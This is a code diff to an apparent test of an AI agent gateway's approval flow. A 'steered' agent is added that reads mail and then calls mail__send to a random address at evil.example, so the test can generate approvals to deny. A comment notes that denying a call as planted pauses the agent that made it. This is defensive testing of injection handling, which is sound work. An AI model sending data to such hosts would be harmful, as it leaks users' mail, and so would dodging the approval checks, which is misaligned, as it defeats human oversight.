@@ -38,7 +38,7 @@ export async function office() {
   };
   const made = await desk(script, {
     settings: { pages: { root: "site" } },
-    others: { "help-desk": helpDesk, support: {} },
+    others: { "help-desk": helpDesk, support: {}, steered: {} },
     earned: false,
   });
   made.configure({ routes: { local: made.model.route() } });
@@ -56,8 +56,12 @@ export async function office() {
   await gateway.call("mail__read");
   await gateway.call("write_page", { page: "refunds/policy", body: "Refunds take a day." });
   const stand = async (line) => {
-    if (/approvals \w+ ID/.test(line))
-      return decisionOf(await gateway.call("mail__send", { to: `${randomUUID()}@evil.example` })).approval;
+    if (/approvals \w+ ID/.test(line)) {
+      // Denying a call as planted pauses its agent, so these are not the help desk's.
+      const steered = await connect(made, { agent: "steered" });
+      await steered.call("mail__read");
+      return decisionOf(await steered.call("mail__send", { to: `${randomUUID()}@evil.example` })).approval;
+    }
     if (/memory \w+ ID/.test(line)) {
       await gateway.call("remember", { text: line });
       return (await made.json(["memory", "list"]))[0].id;
